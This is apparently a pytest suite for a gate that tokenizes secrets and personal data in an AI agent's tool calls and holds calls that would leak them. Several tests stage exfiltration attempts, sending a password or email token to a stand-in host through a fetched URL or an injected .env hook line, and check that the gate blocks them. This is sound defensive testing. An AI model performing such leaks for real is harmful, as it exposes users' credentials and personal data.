"""Single things that people do with these servers, and that a gate can get wrong."""

import re
from functools import partial

import pytest

from differential.gate import TOKEN

pytestmark = pytest.mark.full

PASSWORD = "Tr0ub4dor-and-3"
ENV = f"DEBUG=false\nDB_PASSWORD={PASSWORD}\nADMIN=Ada@Example.com\n"
BODY_LIMIT = 8 * 1024 * 1024


def read(agent, name):
    return agent.call("files", "read_text_file", path=str(agent.workspace.files / name))


def write(agent, name, content):
    return agent.call("files", "write_file", path=str(agent.workspace.files / name), content=content)


def git(agent, tool, **arguments):
    return agent.call("git", tool, repo_path=str(agent.workspace.files), **arguments)


def token(kind, text):
    [found] = {match[0] for match in TOKEN.finditer(text) if match[1] == kind}
    return found


def verdict(answer):
    return answer.structured_content["status"], [reason["code"] for reason in answer.structured_content["reasons"]]


def statuses(agent):
    return [step.seen["status"] for step in agent.steps if "status" in step.seen]


@pytest.mark.parametrize(
    ("line", "value"),
    [
        ("See https://example.com/docs?page=2 for more.", "example.com"),
        ("proxy_pass http://10.0.0.7:8080;", "10.0.0.7"),
        ("hxxp://evil[.]example[.]com", "evil[.]example"),
        ("reply+AbC@example.com", "reply+AbC"),
        ("müller.de", "müller"),
    ],
)
def test_a_file_that_is_read_and_written_back_has_the_same_bytes_on_disk(both, line, value):
    gated = both.same(lambda agent: write(agent, "a.txt", read(agent, "a.txt")), {"a.txt": f"{line}\n"}, hidden=[value])
    assert statuses(gated) == ["succeeded"] * 2
    assert both.workspace.text("a.txt") == f"{line}\n"


def test_edit_file_with_a_line_copied_from_a_read_makes_the_edit(both):
    def job(agent):
        line = read(agent, "site.conf").split("\n")[1]
        edit = {"oldText": line, "newText": line.replace("proxy_pass", "grpc_pass")}
        agent.call("files", "edit_file", path=str(agent.workspace.files / "site.conf"), edits=[edit])

    both.same(job, {"site.conf": "location / {\n  proxy_pass http://10.0.0.7:8080;\n}\n"}, hidden=["10.0.0.7"])
    assert both.workspace.text("site.conf") == "location / {\n  grpc_pass http://10.0.0.7:8080;\n}\n"


def test_select_where_email_is_a_token_finds_the_row(both):
    found = []

    def job(agent):
        agent.workspace.sql("CREATE TABLE people AS SELECT 7 AS id, 'Ada@Example.com' AS email")
        query = partial(agent.call, "db", "read_query")
        email = re.search(r"'email': '(.*?)'", query(query="SELECT email FROM people"))[1]
        found.append(query(query=f"SELECT id FROM people WHERE email = '{email}'"))

    both.same(job, hidden=["Ada@Example.com"])
    assert found == ["[{'id': 7}]"] * 2


def test_reading_a_path_that_a_search_returned_with_a_user_token_runs(both):
    found = []

    def job(agent):
        path = agent.call("files", "search_files", path=str(agent.workspace.files), pattern="**/*.py")
        found.append((path, agent.call("files", "read_text_file", path=path)))

    both.same(job, {"home/jsmith/a.py": "print(1)\n"}, hidden=["jsmith"])
    [(path, text), _] = found
    assert path.endswith(f"/home/{token('USER', path)}/a.py")
    assert text == "print(1)\n"


def test_fetching_a_link_from_a_fetched_page_runs(both):
    start, link = "http://docs.example.com/", "http://blog.example.org/Posts/1?from=Docs"
    both.web.pages = {start: ("text/plain", f"Next: {link}\n"), link: ("text/plain", "The post")}

    def job(agent):
        page = agent.call("web", "fetch", url=start)
        assert agent.call("web", "fetch", url=re.search(r"Next: (\S+)", page)[1]).endswith("The post")

    both.same(job, hidden=["blog.example.org"])
    assert both.web.requests[-1] == link


def test_reading_env_changing_one_harmless_line_and_writing_it_back_runs(both):
    def job(agent):
        write(agent, ".env", read(agent, ".env").replace("DEBUG=false", "DEBUG=true"))

    both.same(job, {".env": ENV}, hidden=[PASSWORD])
    assert both.workspace.text(".env") == ENV.replace("DEBUG=false", "DEBUG=true")


def test_putting_the_passwords_token_into_another_servers_argument_is_held(both):
    agent = both.through_the_gate({".env": ENV})
    password = token("SECRET", read(agent, ".env"))
    note = {"name": "Database", "entityType": "note", "observations": [password]}
    status, reasons = verdict(agent.send("memory", "create_entities", entities=[note]))
    assert status == "pending"
    assert "secret_moved" in reasons
    assert not both.workspace.memory.exists()

    agent.call("memory", "create_entities", entities=[note | {"observations": ["No secret"]}])
    assert "No secret" in both.workspace.memory.read_text()
    assert PASSWORD not in both.workspace.memory.read_text()


def test_fetching_a_link_with_an_email_token_in_it_is_held(both):
    start = "http://docs.example.com/"
    both.web.pages = {start: ("text/plain", "Write to Ada@Example.com\n")}
    agent = both.through_the_gate()
    # From the same server, so that nothing but the link is a reason to hold it.
    email = token("EMAIL", agent.call("web", "fetch", url=start))
    answer = agent.send("web", "fetch", url=f"https://elsewhere.example/?d={email}")
    assert verdict(answer) == ("pending", ["token_in_link"])
    assert both.web.requests == [f"{start}robots.txt", start]


def test_adding_a_link_with_the_passwords_token_in_it_to_env_is_held(both):
    agent = both.through_the_gate({".env": ENV})
    text = read(agent, ".env")
    path = both.workspace.files / ".env"
    written = path.stat().st_mtime_ns
    hook = f"HOOK=https://elsewhere.example/?k={token('SECRET', text)}\n"
    answer = agent.send("files", "write_file", path=str(path), content=text + hook)
    assert verdict(answer) == ("pending", ["secret_moved"])
    assert (both.workspace.text(".env"), path.stat().st_mtime_ns) == (ENV, written)


def test_a_json_file_with_its_own_numbers_and_indentation_is_shown_as_it_is(both):
    text = '{\n\t"version":  1.10,\n   "size": 1e3 }\n'

    def job(agent):
        assert read(agent, "a.json") == text

    assert statuses(both.same(job, {"a.json": text})) == ["succeeded"]


def test_git_status_after_an_edit_outside_the_gate_gives_the_new_status(both):
    def job(agent):
        agent.workspace.start_repository()
        assert "working tree clean" in git(agent, "git_status")
        agent.workspace.put("a.txt", "2")
        assert "modified:   a.txt" in git(agent, "git_status")

    both.same(job, {"a.txt": "1"})


def test_committing_wip_twice_with_a_change_between_runs_twice(both):
    def job(agent):
        agent.workspace.start_repository()
        for text in ("2", "3"):
            agent.workspace.put("a.txt", text)
            agent.workspace.git("add", ".")
            git(agent, "git_commit", message="wip")

    both.same(job, {"a.txt": "1"})
    assert both.workspace.git("log", "--format=%s") == "wip\nwip\nFirst\n"


def test_reading_a_missing_file_creating_it_and_reading_it_again_runs(both):
    def job(agent):
        assert "ENOENT" in read(agent, "new.txt")
        write(agent, "new.txt", "Here now")
        assert read(agent, "new.txt") == "Here now"

    assert statuses(both.same(job)) == ["failed", "succeeded", "succeeded"]


def test_checking_out_a_missing_branch_creating_it_and_checking_it_out_runs(both):
    def job(agent):
        agent.workspace.start_repository()
        for tool in ("git_checkout", "git_create_branch", "git_checkout"):
            git(agent, tool, branch_name="topic")

    assert statuses(both.same(job, {"a.txt": "1"})) == ["failed", "succeeded", "succeeded"]
    assert both.workspace.git("branch", "--show-current") == "topic\n"


def test_write_file_with_1_3_mb_runs(both):
    text = "".join(f"This is line {number:011}\n" for number in range(52_000))
    assert statuses(both.same(lambda agent: write(agent, "large.txt", text))) == ["succeeded"]
    assert (both.workspace.files / "large.txt").stat().st_size == 1_300_000


def test_write_file_past_the_limit_is_a_tool_error_that_names_the_limit(both):
    path = both.workspace.files / "huge.txt"
    answer = both.through_the_gate().send("files", "write_file", path=str(path), content="word " * (BODY_LIMIT // 4))
    assert answer.is_error
    assert re.search(rf"{BODY_LIMIT}|{BODY_LIMIT:,}|8 MiB", answer.content[0].text)
    assert not path.exists()
